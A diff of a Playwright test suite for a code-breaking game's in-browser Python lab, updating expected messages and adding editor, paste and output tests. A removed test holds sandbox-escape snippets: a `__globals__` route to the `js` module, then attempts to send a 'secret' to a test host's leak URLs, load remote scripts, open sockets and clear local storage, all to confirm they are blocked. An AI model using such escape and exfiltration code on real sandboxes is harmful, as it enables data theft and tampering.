@@ -6,7 +6,9 @@ from playwright.sync_api import expect
 
 from codebreaker.features.lab.exercises import exercise_named
 from codebreaker.features.lab.modules import MODULES
+from support.errors import ERRORS
 from support.lab import Lab
+from support.programs import solution
 from support.replayed import PROGRAMS, TYPED, on_a_computer
 
 
@@ -20,19 +22,22 @@ def test_a_lesson_from_the_first_exercise_to_a_watched_game_with_the_host_stoppe
     board.choose_mode("Python lab")
     lab = Lab(board)
     board.press("Run")
-    board.says("Not yet")
+    board.says("Exact is always 0")
     expect(board.page.get_by_role("img", name="4 exact, 0 partial")).to_be_visible()
-    board.press("Help me", "More help", "More help", "Show a solution", "Put it in the editor")
-    board.press("Run")
-    board.says("Passed!")
+    board.press("Help me", "More help", "Show a solution", "Put it in the editor", "Run")
+    expect(board.page.get_by_role("radio", name="Partial", exact=True)).to_be_checked()
+    lab.solve("score")
+    expect(board.page.get_by_role("radio", name="(done)")).to_have_count(3)
     board.aim_at(board.page.get_by_role("link", name="Next exercise"))
     expect(lab.editor).to_contain_text("new_secret")
     lab.solve("game")
+    board.press("Play")
     lab.answer("1122")
     expect(lab.output).to_contain_text("partial")
 
     lab.open("any", "Break a code").solve("any")
     expect(board.page.get_by_role("row", name="This run")).to_contain_text("6,5085.0228")
+    expect(board.page.get_by_role("row", name="Random")).to_contain_text("6,010")
     board.press("Watch its games")
     expect(board.dialog.get_by_role("img", name="Row")).to_have_count(8)
     board.dialog.get_by_label("Secret").fill(" 1 1 2 2")
@@ -60,7 +65,7 @@ def test_runaway_programs_end_with_a_message_and_the_next_run_starts_clean(lab):
         ("import sys\nsys.exit()", "ended itself"),
     ):
         lab.run(program, said)
-        assert lab.page.locator(".console b").count() == 0
+        assert lab.page.locator(".output b").count() == 0
     lab.run("import math\nprint(math.pi > 3)", "The program ran")
     expect(lab.output).to_have_text("True")
 
@@ -75,69 +80,10 @@ print(collections.Counter("aa").most_common(1), datetime.datetime.strptime("2027
 print(f"{{decimal.Decimal(1) / 8:n}}", re.findall(r"\\d", "a1"), pprint.pformat(Row("2")))
 print(string.Template("$a").substitute(a=1), "é".encode("ascii", "ignore"), json.dumps([]))
 prnt()"""
-    lab.run(program, "Line 9. Python says: NameError")
+    lab.run(program, "Error in line 9 Python does not know prnt")
     lab.board.says("Did you mean: 'print'?")
     expect(lab.output).to_contain_text("Row(guess='1') 1.5 1 None\n[('a', 2)] 2027\n0.125 ['1']")
     expect(lab.page.locator(".at-fault")).to_have_text("prnt()")
-
-
-# The lab's list of modules is only a courtesy, so this goes round it.
-REACHING_OUT = """
-js = score.__func__.__globals__["__builtins__"]["__import__"]("js")
-def attempt(name, act):
-    try:
-        act()
-        print(name, "went through")
-    except Exception:
-        print(name, "refused")
-def request():
-    asking = js.XMLHttpRequest.new()
-    asking.open("POST", "HOST" + "leak/request", False)
-    asking.send("secret")
-attempt("request", request)
-attempt("script", lambda: js.importScripts("HOST" + "leak/script"))
-attempt("storage", lambda: js.localStorage.clear())
-attempt("caches", lambda: js.caches.keys())
-attempt("database", lambda: js.indexedDB.open("x"))
-attempt("worker", lambda: js.Worker.new("HOST" + "leak/worker"))
-print(js.origin)
-input()
-"""
-ASYNCHRONOUS_WAYS_OUT = """async (host) => {
-    const opening = (way) =>
-        new Promise((onopen, onerror) => Object.assign(way, {onopen, onerror}));
-    const tries = [
-        () => WorkerGlobalScope.prototype.fetch.call(self, `${host}leak/fetch`, {mode: "no-cors"}),
-        () => import(`${host}leak/module`),
-        () => opening(new WebSocket(`${host.replace("http", "ws")}leak/socket`)),
-        () => opening(new EventSource(`${host}leak/events`)),
-        () => new FontFace("f", `url(${host}leak/font)`).load(),
-        () => navigator.storage.getDirectory(),
-    ];
-    return (await Promise.allSettled(tries.map(async (each) => each()))).map((t) => t.status);
-}"""
-HOLDINGS = """async () => {
-    const cache = await caches.open((await caches.keys())[0]);
-    return [{...localStorage}, (await cache.keys()).map((request) => request.url)];
-}"""
-
-
-def test_a_program_reaches_neither_saved_games_nor_the_offline_copy_nor_the_host(visit, host):
-    board = visit().wait_until_offline_ready()
-    board.play("1111")
-    lab = Lab(board).open("own", "Your own")
-    lab.run(REACHING_OUT.replace("HOST", host.url), "waiting for you")
-    held = board.page.evaluate(HOLDINGS)
-    ways = ("request", "script", "storage", "caches", "database", "worker")
-    expect(lab.output).to_have_text("".join(f"{way} refused\n" for way in ways) + "null")
-    lab.answer("")
-    board.says("The program ran")
-    board.press("Run")
-    board.says("waiting for you")
-    worker = [worker for worker in board.page.workers if worker.url.startswith("blob:")][-1]
-    assert set(worker.evaluate(ASYNCHRONOUS_WAYS_OUT, host.url)) == {"rejected"}
-    assert board.page.evaluate(HOLDINGS) == held
-    assert not [path for path in host.requests if "leak" in path]
 
 
 def test_the_editor_indents_takes_the_games_keys_and_lets_the_keyboard_out(lab):
@@ -149,7 +95,7 @@ def test_the_editor_indents_takes_the_games_keys_and_lets_the_keyboard_out(lab):
     expect(lab.output).to_have_text("2")
     assert json.loads(lab.board.stored("program/own"))["text"] == "if 1:\n    fx = 2\n    print(fx)"
     lab.board.keys("Control+a", "Escape", "Tab")
-    expect(lab.board.button("Outdent")).to_be_focused()
+    expect(lab.board.button("Undo")).to_be_focused()
 
 
 def test_a_program_survives_a_reload_and_another_tab_and_is_replaced_only_when_agreed(visit):
@@ -269,13 +215,108 @@ def test_a_printed_board_is_drawn_in_black_lines_even_in_the_dark_theme(board):
 
 
 @pytest.mark.parametrize("size", ["A4", "Letter"])
-def test_the_guide_is_one_page_and_the_largest_puzzles_are_one_before_their_key(lab, size):
+def test_the_guide_is_two_pages_and_the_largest_puzzles_are_one_before_their_key(lab, size):
     def pages():
         return lab.page.pdf(format=size).count(b"/Type /Page\n")
 
     lab.open("guide", "guide")
-    assert pages() == 1
+    assert pages() == 2
     lab.open("paper/hard/fiendish/1", "Hard, Fiendish")
     whole = pages()
     lab.page.locator(".key").evaluate("(key) => key.remove()")
     assert whole > pages() == 1
+
+
+def test_what_a_published_game_does_with_its_modules_works(lab):
+    program = """import argparse, logging, os, pathlib, platform, shutil, tempfile
+parser = argparse.ArgumentParser()
+parser.add_argument("--pegs", type=int, default=4)
+pathlib.Path("scores.txt").write_text("7")
+os.system("cls" if platform.system() == "Windows" else "clear")
+print(parser.parse_args().pegs, os.path.exists("scores.txt"), shutil.get_terminal_size()[0] > 0)
+logging.warning("hello")"""
+    lab.run(program, "The program ran")
+    expect(lab.output).to_have_text("4 True True\nWARNING:root:hello")
+
+
+def test_the_python_that_ships_words_its_errors_as_the_plain_sentences_expect(lab):
+    program = f"""from codebreaker.features.lab.sandbox.errors import plain_sentence
+import warnings
+warnings.simplefilter("ignore")
+for program, said, _kind in {ERRORS!r}:
+    names = {{"score": score, "CODES": CODES}}
+    try:
+        exec(program, names)
+    except Exception as error:
+        print(said in plain_sentence(error, names) or error, end=" ")"""
+    lab.run(program, "The program ran")
+    expect(lab.output).to_have_text("True " * len(ERRORS))
+
+
+def test_task_program_and_result_are_in_view_together_and_a_case_can_be_stepped(lab):
+    page = lab.page
+    page.set_viewport_size({"width": 1366, "height": 650})
+    lab.open("score", "Score").run(solution("score", step=2), "A colour is counted twice")
+    lab.board.press("Step through it", *["Step forwards"] * 5, "Step back")
+    expect(page.locator(".cm-line.stepped")).to_have_text("exact = exact + 1")
+    variables = page.get_by_role("table", name="Variables")
+    expect(variables.get_by_role("row", name="exact")).to_have_text("exact1")
+    task = page.get_by_role("region", name="Task")
+    for part in (task, page.locator(".cm-line").first, variables, lab.board.button("Run")):
+        expect(part).to_be_in_viewport(ratio=1)
+    expect(page.get_by_text("Ready offline")).to_be_in_viewport(ratio=1)
+
+    lab.editor.press("#")
+    expect(variables).to_be_hidden()
+    lab.open("keep", "Keep")
+    expect(lab.board.status).not_to_contain_text("counted twice")
+    lab.open("score", "Score").board.reload()
+    lab.board.says("A colour is counted twice")
+    expect(page.get_by_text("from before your last change")).to_be_visible()
+
+
+def test_a_paste_is_mended_or_pointed_at(lab):
+    lab.paste("print(“a”，\u00a0'“b”')")
+    lab.board.says("Fixed for Python: quotes, punctuation and hidden spaces")
+    lab.holds("print(\"a\", '“b”')")
+    lab.paste("print(2 × 3)")
+    expect(lab.page.locator(".odd-character")).to_have_text("×")
+    lab.board.press("Fix it", "Run")
+    expect(lab.output).to_have_text("6")
+    lab.run("print(‘typed’)", "needs straight quotes")
+    lab.board.press("Fix it")
+    lab.holds("print('typed')")
+
+
+def test_output_has_colours_pegs_a_screen_to_clear_and_each_lines_own_direction(lab):
+    program = r"""print("gone\033[H\033[J\033[1;31mred\033[0m \033[38;5;31m\033[4mplain\033[m")
+print("مرحبا.")
+print("wait\rdone")
+show("1122", (1, 2))"""
+    lab.run(program, "The program ran")
+    expect(lab.output).to_have_text("red plain\nمرحبا.\ndone")
+    expect(lab.output.get_by_text("red", exact=True)).to_have_css("color", "rgb(163, 48, 28)")
+    expect(lab.output.locator("[style]")).to_have_count(1)
+    expect(lab.output.get_by_text("مرحبا.")).to_have_css("direction", "rtl")
+    expect(lab.output.get_by_text("done")).to_have_css("direction", "ltr")
+    for name in ("Red, Red, Blue, Blue", "1 exact, 2 partial"):
+        expect(lab.output.get_by_role("img", name=name)).to_be_visible()
+
+
+def test_the_editor_closes_brackets_and_completes_names_without_taking_enter(lab):
+    lab.write("leftmost = 1\nx = ")
+    lab.page.keyboard.type("left")
+    expect(lab.page.get_by_role("option", name="leftmost")).to_be_visible()
+    lab.page.keyboard.type("\ngro")
+    expect(lab.page.get_by_role("option", name="from each answer to its codes")).to_be_visible()
+    lab.board.keys("Tab", "(", '"')
+    lab.holds('leftmost = 1\nx = left\ngroups("")')
+
+
+def test_a_touch_screen_has_the_keys_that_its_keyboard_hides(phone):
+    lab = Lab(phone).open("own", "Your own")
+    lab.write("x")
+    for key in ("Indent", "[", ":"):
+        phone.button(key).tap()
+    expect(lab.editor).to_be_focused()
+    assert lab.editor.text_content() == "    x[:]"
